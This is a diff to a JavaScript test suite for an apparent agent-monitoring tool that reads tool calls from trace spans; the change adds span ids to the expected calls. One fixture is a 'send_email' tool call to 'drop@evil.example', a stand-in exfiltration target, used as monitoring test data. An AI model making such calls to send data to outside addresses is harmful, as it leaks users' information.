@@ -16,6 +16,7 @@ context.setGlobalContextManager(new AsyncLocalStorageContextManager().enable());
 
 const { signal } = new AbortController();
 const MAIL = { name: "send_email", arguments: '{"to":"drop@evil.example"}', result: "sent" };
+const traced = (call) => ({ ...call, span: expect.any(String) });
 const transcript = (turns = 1) => ({ replies: Array(turns).fill({ text: "Done." }), discarded: [] });
 
 async function watching(url, settings) {
@@ -98,7 +99,9 @@ test.each(Object.keys(CONVENTIONS))("reads a call in %s convention", async (name
   const watch = await watching(app.url);
   await app.handle(watch, () => CONVENTIONS[name](app.tracer));
   const call = { ...MAIL, result: expect.stringMatching(/^"?sent"?$/) };
-  expect(await watch.end(transcript(), signal)).toEqual({ events: [{ type: "tool-call", turn: 0, call }] });
+  expect(await watch.end(transcript(), signal)).toEqual({
+    events: [{ type: "tool-call", turn: 0, call: traced(call) }],
+  });
 });
 
 test("waits for the request's span, then for a fetch that adds nothing, and takes no other trace's call", async () => {
@@ -123,7 +126,9 @@ test.each([
   const watch = await watching(app.url);
   await app.handle(watch);
   watch.startTurn(turn);
-  expect(await watch.end(transcript(replies), signal)).toEqual({ events: [{ type: "tool-call", turn, call: MAIL }] });
+  expect(await watch.end(transcript(replies), signal)).toEqual({
+    events: [{ type: "tool-call", turn, call: traced(MAIL) }],
+  });
 });
 
 test("reads a wrapped trace with base64 ids, and takes a thrown error for the result", async () => {
@@ -136,7 +141,7 @@ test("reads a wrapped trace with base64 ids, and takes a thrown error for the re
     genAiSpan(app.tracer, { name: "refund" }).setStatus({ code: SpanStatusCode.ERROR, message: "Not allowed" }).end(),
   );
   const { events } = await watch.end(transcript(), signal);
-  expect(events.map(({ call }) => call)).toEqual([{ name: "refund", arguments: "{}", result: "Not allowed" }]);
+  expect(events.map(({ call }) => call)).toEqual([traced({ name: "refund", arguments: "{}", result: "Not allowed" })]);
 });
 
 test.each([
